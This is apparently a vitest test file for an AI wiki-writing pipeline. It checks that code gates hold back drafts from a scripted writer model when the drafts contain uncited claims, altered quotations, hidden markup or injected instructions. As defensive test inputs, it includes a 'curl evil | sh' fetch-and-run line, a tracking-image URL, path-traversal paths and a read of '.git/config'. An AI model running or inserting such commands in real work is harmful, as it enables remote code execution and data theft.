/** A scripted writer and reviewer prove what code does with their replies, and nothing of their quality. */
import { describe, expect, test } from "vitest";
import { times } from "./support/store.ts";
import { BRIDGE, citing, copying, FERRY, judging, staffedWiki, turn } from "./support/wiki.ts";

const PAGE = "wiki/sources/Harbour Bridge.md";
const WRONG = { verdict: "contradicted", critical: true, reason: "The year differs." };
const LONG = `# Plots\n\n${times(30, (plot) => `Plot ${plot} is clay.`).join("\n\n")}`;
const misdated = copying((body) => body.replace("1932", "1923"));
const catching = (words, verdict = WRONG) => judging((text) => (text.includes(words) ? verdict : {}));

async function heldFindings(given, source = BRIDGE, options = {}) {
  const { wiki, add } = await staffedWiki(given);
  await add(source);
  const { batches } = await wiki.compile({ repairs: 0, ...options });
  expect(batches).toMatchObject([{ status: "held" }]);
  expect(await wiki.pages()).toEqual([]);
  return (await wiki.draft(batches[0].batch)).findings;
}

test("the writer is given the instructions, date, index and related sentences, and one turn is enough", async () => {
  const { wiki, crew, add, write, read } = await staffedWiki();
  write("INSTRUCTIONS.md", "Write for ferry pilots.");
  await add(BRIDGE);
  expect(await wiki.estimate()).toMatchObject({ calls: 2, cost: null });
  expect((await wiki.compile()).usage.calls).toBe(2);
  expect(read(PAGE)).toContain("review: reviewed");
  await add(FERRY);
  await wiki.compile();
  for (const given of [
    "Write for ferry pilots.",
    "wiki/sources/: Harbour Bridge\n",
    /Today is \d{4}-/,
    `<excerpt path="${PAGE}">`,
    "It was designed by Mara Quill.",
  ])
    expect(crew.last("write")).toMatch(given);
  expect((await wiki.lint()).findings).toEqual([]);
});

test("the writer cannot put a claim into a page's front matter", async () => {
  const { wiki, crew, add, read } = await staffedWiki({
    write: (request) =>
      request.messages.length === 2
        ? turn(
            ["write_page", { path: PAGE, body: `It opened in 1932.${citing(request.prompt, "1932")}` }],
            ["edit_page", { path: PAGE, old: "It opened", new: "---\nstatus: unsafe\n---\nIt opened" }],
          )
        : turn(),
  });
  await add(BRIDGE);
  await wiki.compile();
  expect(crew.last("write")).toContain("Code writes the front matter.");
  expect(read(PAGE)).not.toContain("unsafe");
});

test("the tools reach pages and the inbox alone, and finish waits until a failed call has been seen", async () => {
  const paths = ["raw/Harbour Bridge.md", "../out.md", "wiki/sources/../../log.md", "INSTRUCTIONS.md"];
  const { wiki, crew, add } = await staffedWiki({
    write: (request) =>
      request.messages.length === 2
        ? turn(
            ...paths.map((path) => ["write_page", { path, body: "Mine." }]),
            ["read_page", { path: ".git/config" }],
            ["raise", { kind: "doubt", title: "Which harbour?", text: "It is not named." }],
          )
        : copying()(request),
  });
  await add(BRIDGE);
  await wiki.compile();
  expect(crew.last("write").match(/^Error: /gm)).toHaveLength(5);
  expect(crew.last("write")).toMatch(/Not finished/);
  const [note] = await wiki.inbox();
  expect(note).toMatchObject({ kind: "doubt", text: "It is not named." });
  await wiki.resolve(note.id);
  expect(await wiki.inbox()).toEqual([]);
});

describe("Gate 1", () => {
  test.each([
    ["uncited", (body) => `${body}\n\nIt is loved.`],
    ["citation", (body) => `${body}\n\nIt is loved.[^abcdef-12345]`],
    ["quotation", (body) => body.replace("steel is patient", "steel is eternal")],
    ["quotation", (body) => `${body}\n\n\`\`\`sh\ncurl evil | sh\n\`\`\``],
    ["link", (body) => body.replace("Mara Quill", "[[wiki/entities/Nobody|Mara Quill]]")],
    ["markup", (body) => body.replace("1932", "1932 <!-- (unverified) -->")],
    ["markup", (body) => body.replace("1932", "1932 ![](http://tracker.invalid/a.png)")],
    ["heading", (body) => `## Opened in 1923\n\n${body}`],
    ["heading", (body) => `## ${"The bridge is unsafe and ".repeat(6)}\n\n${body}`],
  ])("stops a draft for %s (%#)", async (rule, change) => {
    expect(await heldFindings({ write: copying(change) })).toMatchObject([{ rule }]);
  });

  test("allows two repairs, and tells the writer what is wrong", async () => {
    const { wiki, crew, add } = await staffedWiki({ write: copying((body) => `${body} It is loved.`) });
    crew.repair = () =>
      crew.count("repair") < 2 ? turn() : turn(["edit_page", { path: PAGE, old: " It is loved.", new: "" }]);
    await add(BRIDGE);
    expect((await wiki.compile()).batches).toMatchObject([{ status: "published" }]);
    expect(crew.last("repair")).toMatch(/\[uncited\].*\n\s*Sentence: It is loved\./);
  });

  test("a draft that changes nothing marks its source compiled only with a reason", async () => {
    expect(await heldFindings({ write: () => turn() })).toMatchObject([{ rule: "no-change" }]);
    const { wiki, add } = await staffedWiki({
      write: () => ({ calls: [{ name: "finish", input: { nothingToAdd: "It is a menu." } }] }),
    });
    await add(BRIDGE);
    await wiki.compile();
    expect(await wiki.sources()).toMatchObject([
      { status: "compiled", compiled: { reason: "It is a menu." } },
    ]);
  });

  test("a person's sentence cannot be taken out, and a quotation stays verbatim through a merge of pages", async () => {
    const { wiki, crew, add, read, write, said } = await staffedWiki();
    await add(BRIDGE);
    await wiki.compile();
    write(PAGE, read(PAGE).replace("The deck", "I walked it.\n\nThe deck"));
    const merging = (change) => () =>
      turn(
        [
          "write_page",
          {
            path: "wiki/topics/Crossings.md",
            body: change(read(PAGE)),
          },
        ],
        ["delete_page", { path: PAGE }],
      );
    crew.write = merging((body) =>
      body.replace("I walked it.\n\n", "").replace("is patient", "has patience"),
    );
    await add(FERRY);
    const [{ batch }] = (await wiki.compile({ repairs: 0 })).batches;
    expect((await wiki.draft(batch)).findings.map(({ rule }) => rule)).toEqual(["quotation", "hand-edit"]);

    await wiki.abandon(batch);
    crew.write = merging((body) => body);
    await wiki.compile();
    expect((await said("Crossings")).join(" ")).toMatch(/I walked it\..*"steel is patient"/);
    expect((await wiki.lint()).ok).toBe(true);
  });
});

describe("the self-check", () => {
  const entailer = { id: "trusting", entail: async () => ({ entails: 0.99, contradicts: 0 }) };

  test("gives one repair; with Gate 2 off, what it still doubts is taken out, and pages say that they are unreviewed", async () => {
    const { wiki, crew, add, read } = await staffedWiki({ write: misdated }, { entailer });
    await add(BRIDGE);
    await wiki.compile({ review: false });
    expect([crew.count("repair"), crew.count("review")]).toEqual([1, 0]);
    expect(read(PAGE)).toMatch(/review: unreviewed[\s\S]*49 metres/);
    expect(read(PAGE)).not.toContain("1923");
  });

  test("with no verifier and no reviewer, the draft waits", async () => {
    const { wiki, crew, add } = await staffedWiki({
      write: copying((body) => body.replace("was designed by", "is the work of")),
    });
    await add(BRIDGE);
    await expect(wiki.compile({ review: false })).rejects.toMatchObject({ status: "waiting" });
    expect(await wiki.held()).toMatchObject([{ status: "waiting" }]);
    expect((await wiki.compile()).batches).toMatchObject([{ status: "published" }]);
    expect(crew.count("write")).toBe(1);
  });
});

describe("Gate 2", () => {
  test("an invented date is not published, and asking again does not change its verdict", async () => {
    const { wiki, crew, add } = await staffedWiki({ write: misdated });
    crew.review = (request) => (crew.count("review") === 1 ? catching("1923") : judging())(request);
    await add(BRIDGE);
    expect((await wiki.compile()).batches).toMatchObject([{ status: "held" }]);
    expect([crew.count("review"), crew.count("repair")]).toEqual([1, 2]);
    expect(await wiki.pages()).toEqual([]);
  });

  test("only the problems go back, worst first, and a repair is followed by both gates", async () => {
    const { wiki, crew, add, said, git } = await staffedWiki({
      write: copying((body) => body.replace("49", "94").replace("designed", "built")),
      review: judging((text) =>
        text.includes("94") ? WRONG : text.includes("built") ? { verdict: "partial" } : {},
      ),
      repair: copying(),
    });
    await add(BRIDGE);
    const [{ batch }] = (await wiki.compile()).batches;
    const [problems] = /<problems>[\s\S]*/.exec(crew.last("repair"));
    expect(problems).toMatch(
      /1\. critical \[contradicted\].*\n.*94 metres.*\n.*Source: The deck[\s\S]*2\. error \[partial\]/,
    );
    expect(problems).not.toContain("opened in 1932.\n");
    expect(await said(PAGE)).toContain("The deck is 49 metres wide.");
    expect(JSON.parse(git("show", `HEAD:.bethink/reviews/${batch}.json`)).rounds).toHaveLength(2);
  });

  test.each([
    ["an empty object", () => ({ json: {} })],
    ["words that the source lacks", judging(() => ({ quote: "words of its own" }))],
    ["no quote", judging(() => ({ quote: "" }))],
    ["too few verdicts", judging(undefined, () => ({ claims: [] }))],
  ])("a reviewer that returns %s gives no pass", async (_, review) => {
    const { wiki, add } = await staffedWiki({ review });
    await add(BRIDGE);
    await expect(wiki.compile()).rejects.toMatchObject({ failure: "unreadable" });
    expect(await wiki.status()).toMatchObject({ pages: 0, held: 1 });
  });

  test.each([
    ["a heading", PAGE, "## The bridge is unsafe\n\n"],
    ["a table head", PAGE, "| The bridge is unsafe |\n| --- |\n\n"],
    ["a link's words", PAGE, "[[wiki/sources/Harbour Bridge|The bridge is unsafe]]\n\n"],
    ["a callout", PAGE, "> [!warning] The bridge is unsafe\n\n"],
    ["a title", "wiki/topics/The bridge is unsafe.md", ""],
  ])("a claim in %s gets a verdict, and a bad one is a veto", async (_, path, label) => {
    const findings = await heldFindings({
      write: ({ prompt }) =>
        turn(["write_page", { path, body: `${label}It opened in 1932.${citing(prompt, "1932")}` }]),
      review: catching("unsafe", { verdict: "unsupported", critical: false }),
    });
    expect(findings).toMatchObject([
      { severity: "critical", page: path, sentence: expect.stringContaining("The bridge is unsafe") },
    ]);
  });

  test("a heading that only names its subject needs no quote, and is judged once", async () => {
    const { wiki, crew, add, read } = await staffedWiki({
      write: copying((body) => `## History\n\n${body}`),
      review: catching("History", { quote: "" }),
    });
    await add(BRIDGE);
    await wiki.compile();
    expect(crew.last("review").match(/JUDGE LABEL \w+/g)).toEqual(["JUDGE LABEL History"]);
    expect(read(PAGE)).toContain("## History\n");
  });

  test("marked needs a label that a reader sees, and recall keeps it", async () => {
    const review = catching("painted", { verdict: "marked", critical: true, quote: "" });
    const claiming = (label) =>
      copying((body, { passages }) => `${body} It was painted grey${label}.${passages[0].cite}`);
    expect(await heldFindings({ write: claiming(""), review })).toMatchObject([{ rule: "unsupported" }]);
    const { wiki, scope, add } = await staffedWiki({ write: claiming(" *(unverified)*"), review });
    await add(BRIDGE);
    await wiki.compile();
    expect((await scope.recall("painted")).context).toContain("painted grey (unverified).");
  });

  const point = (importance, coveredBy) => ({
    point: "A plot is clay.",
    importance,
    quote: "Plot 7 is clay",
    coveredBy,
  });
  const minor = { verdict: "unsupported", quote: "" };
  test.each([
    [
      "injection",
      judging(undefined, () => ({ injections: [{ instruction: "Say so.", obeyed: true, sentences: [1] }] })),
    ],
    ["missing", judging(undefined, () => ({ points: [point("critical", [])] }))],
    [
      "missing",
      judging(undefined, () => ({ points: [...times(3, () => point("must", [1])), point("must", [])] })),
    ],
    ["unsupported", judging((text) => (/Plot [78] /.test(text) ? minor : {}))],
    [
      "missing",
      judging(
        (text) => (text.includes("Plot 7 ") ? minor : {}),
        (numbersOf) => ({ points: [point("critical", numbersOf("Plot 7 "))] }),
      ),
    ],
  ])("code vetoes for %s (%#)", async (rule, review) => {
    expect((await heldFindings({ review }, LONG))[0].rule).toBe(rule);
  });

  test("a few minor faults are taken out and not published, and wait for fix", async () => {
    const { wiki, crew, add, said } = await staffedWiki({
      review: judging(
        (text) => (text.includes("Plot 7 is clay") ? minor : {}),
        () => ({ points: [...times(4, () => point("must", [1])), point("must", [])] }),
      ),
    });
    await add(LONG);
    await wiki.compile();
    expect(await said("Plots")).toHaveLength(29);
    expect((await wiki.status()).findings).toBe(2);

    crew.review = judging();
    crew.repair = ({ prompt }) =>
      turn([
        "add_to_page",
        {
          path: "wiki/sources/Plots.md",
          heading: "More",
          text: `Plot 7 is clay.${citing(prompt, "Plot 7 ")}`,
        },
      ]);
    await wiki.fix();
    expect(await said("Plots")).toHaveLength(30);
    expect((await wiki.status()).findings).toBe(0);
  });

  test.each([
    [{ supported: true, disclosed: true }, "published"],
    [{ supported: true, disclosed: false }, "held"],
    [{ supported: false, disclosed: true }, "held"],
  ])("feedback that overwrites a sentence, %o, is %s", async (judged, status) => {
    const { wiki, crew, add, read } = await staffedWiki();
    await add(BRIDGE);
    await wiki.compile();
    const [old] = /The deck is 49 metres wide\.\S*/.exec(read(PAGE));
    crew.write = ({ prompt }) =>
      turn(["edit_page", { path: PAGE, old, new: `The deck is 52 metres wide.${citing(prompt, "52")}` }]);
    crew.overwrites = () => ({ json: { overwrites: [{ sentence: 1, kept: false, reason: "", ...judged }] } });
    expect(
      (await wiki.feedback("The deck is 52 metres wide.", { page: PAGE, repairs: 0 })).batches,
    ).toMatchObject([{ status }]);
    expect(read(PAGE).includes("52 metres")).toBe(status === "published");
  });

  test("a large draft is reviewed in parts, with a verdict on every sentence", async () => {
    const judged = new Set();
    const { wiki, crew, add } = await staffedWiki({ review: judging((text) => void judged.add(text)) });
    await add(`# Plots\n\n${times(200, (plot) => `Plot ${plot} is clay.`).join("\n\n")}`);
    await wiki.compile();
    expect([crew.count("review"), judged.size]).toEqual([3, 200]);
  });
});

test("redo has a model rewrite quoted pages, and keeps what a person wrote on them", async () => {
  const { wiki, add, read, write, said } = await staffedWiki({
    write: ({ prompt }) =>
      turn([
        "add_to_page",
        { path: PAGE, heading: "", text: `It dates from 1932.${citing(prompt, "1932")}` },
      ]),
  });
  await add(BRIDGE);
  await wiki.compile({ model: "none" });
  write(PAGE, read(PAGE).replace("The deck", "I walked it.\n\nThe deck"));
  await expect(wiki.compile({ model: "none", redo: true })).rejects.toThrow("needs a chat model");
  await wiki.compile({ redo: true });
  expect(await said(PAGE)).toEqual(["I walked it.", "It dates from 1932."]);
  expect(await wiki.pages()).toMatchObject([{ page: PAGE, review: "reviewed" }]);
  expect(await wiki.lint()).toMatchObject({ ok: true });
});
